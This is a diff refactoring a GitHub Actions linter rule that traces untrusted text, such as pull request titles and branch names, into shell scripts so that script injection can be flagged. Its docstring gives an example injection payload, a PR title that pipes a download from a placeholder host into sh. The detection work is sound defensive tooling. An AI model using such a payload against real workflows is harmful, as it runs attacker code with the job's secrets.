@@ -1,13 +1,28 @@
+"""Text that somebody else chooses is pasted into a script.
+
+`${{ }}` is replaced before the shell reads the script, so a pull request titled
+`"; curl evil | sh #` runs with the job's secrets. Quotes around the expression do not help. Put
+the value under `env`, and read it as `"$NAME"`.
+
+Titles, bodies, branch names, commit messages and the text inputs of `workflow_dispatch` are
+followed through `env`, shell variables, step outputs, job outputs and matrices, and into a called
+workflow or composite action. The message shows the path. A value that has passed through a
+program other than a text filter, or an anchored `=~` test, counts as clean. An input of a
+reusable workflow or action is a note until some caller passes it such text. So are the second and
+later uses of one copy of a dispatch input, and a branch's name where conditions keep forks
+out.
+"""
+
 from collections.abc import Iterator
 
 from msgspec.structs import replace
 
-from roost.check.engine.analysis.flow import flow
 from roost.check.engine.analysis.forks import past_gates
 from roost.check.engine.analysis.scripts import holes_in
 from roost.check.engine.analysis.taint import Taint
-from roost.check.engine.rule import Finding, Rule
-from roost.check.engine.subject import Subject, action_name
+from roost.check.engine.analysis.taint_flow import trace_taints
+from roost.check.engine.parsed_file import ParsedFile, action_name
+from roost.check.engine.rule import Finding, Findings
 from roost.workflow.action import Action
 from roost.workflow.model import Job, Step, Workflow
 from roost.workflow.nodes import Node, Span, as_text, entries, fields
@@ -29,9 +44,9 @@ _TRUSTED = ("pusher", "caller")
 _HINT = 'pass it through "env", and read it as "$NAME"'
 
 
-def check(subject: Subject) -> Iterator[Finding]:
+def check(file: ParsedFile) -> Findings:
     uses: dict[Taint, dict[int, Span]] = {}
-    for span, taint in _pasted(subject):
+    for span, taint in _pasted(file):
         uses.setdefault(taint, {}).setdefault(span.line, span)
     for taint, by_line in uses.items():
         first, *others = by_line.values()
@@ -41,12 +56,12 @@ def check(subject: Subject) -> Iterator[Finding]:
             yield from (replace(_finding(span, taint, _HINT), severity="note") for span in others)
         else:
             yield from (_finding(span, taint, _HINT) for span in by_line.values())
-    for job in subject.jobs:
-        if callee := subject.callee(job):
-            yield from _check_call(subject, job, None, job.inputs, callee)
-    for job, step in subject.steps():
-        if step.action and step.inputs and (action := subject.repository.action(step.action)):
-            yield from _check_call(subject, job, step, step.inputs, action)
+    for job in file.jobs:
+        if callee := file.callee(job):
+            yield from _check_call(file, job, None, job.inputs, callee)
+    for job, step in file.steps():
+        if step.action and step.inputs and (action := file.repository.action(step.action)):
+            yield from _check_call(file, job, step, step.inputs, action)
 
 
 def _finding(span: Span, taint: Taint, hint: str) -> Finding:
@@ -54,50 +69,32 @@ def _finding(span: Span, taint: Taint, hint: str) -> Finding:
     return Finding(span, message, hint, "note" if taint.author in _TRUSTED else "warning")
 
 
-def _pasted(subject: Subject) -> Iterator[tuple[Span, Taint]]:
-    for job, step in subject.steps():
+def _pasted(file: ParsedFile) -> Iterator[tuple[Span, Taint]]:
+    for job, step in file.steps():
         name = action_name(step)
         code = step.run or as_text(fields(step.inputs).get(_CODE_INPUTS.get(name, "")))
         if code is None:
             continue
         for hole in holes_in(code):
-            taint = flow(subject).at(job, step).of(hole.expr)
+            taint = trace_taints(file).at(job, step).of(hole.expr)
             # JSON is a safe literal in JavaScript, though not in a shell.
             if taint and not (taint.is_json and name == "actions/github-script"):
-                span = subject.locate(code, hole.start, hole.end)
-                yield span, past_gates(subject, job, step, taint)
+                span = file.source.locate(code, hole.start, hole.end)
+                yield span, past_gates(file, job, step, taint)
 
 
 def _check_call(
-    subject: Subject, job: Job, step: Step | None, given: Node | None, callee: Workflow | Action
-) -> Iterator[Finding]:
-    reach = flow(subject).at(job, step)
-    inside = Subject(callee, subject.surroundings, {})
+    file: ParsedFile, job: Job, step: Step | None, given: Node | None, callee: Workflow | Action
+) -> Findings:
+    scope = trace_taints(file).at(job, step)
+    inside = ParsedFile(callee, file.repository, file.config)
     for key, value in entries(given):
-        taint = reach.of_node(value)
+        taint = scope.of_node(value)
         if not taint or taint.author == "caller":
             continue
         source = f"inputs.{key.text.lower()}"
         uses = (span for span, inner in _pasted(inside) if inner.trail[0].lower() == source)
         if use := next(uses, None):
             place = f"{callee.source.path}:{use.line}"
-            taint = past_gates(subject, job, step, taint).through(f"with.{key.text}")
+            taint = past_gates(file, job, step, taint).through(f"with.{key.text}")
             yield _finding(value.span, taint.through(place), f"in {place}, {_HINT}")
-
-
-RULE = Rule(
-    "injection",
-    "Text that somebody else chooses is pasted into a script.",
-    """`${{ }}` is replaced before the shell reads the script, so a pull request titled
-`"; curl evil | sh #` runs with the job's secrets. Quotes around the expression do not help. Put
-the value under `env`, and read it as `"$NAME"`.
-
-Titles, bodies, branch names, commit messages and the text inputs of `workflow_dispatch` are
-followed through `env`, shell variables, step outputs, job outputs and matrices, and into a called
-workflow or composite action. The message shows the path. A value that has passed through a
-program other than a text filter, or an anchored `=~` test, counts as clean. An input of a
-reusable workflow or action is a note until some caller passes it such text. So are the second and
-later uses of one copy of a dispatch input, and a branch's name where conditions keep forks
-out.""",
-    check,
-)
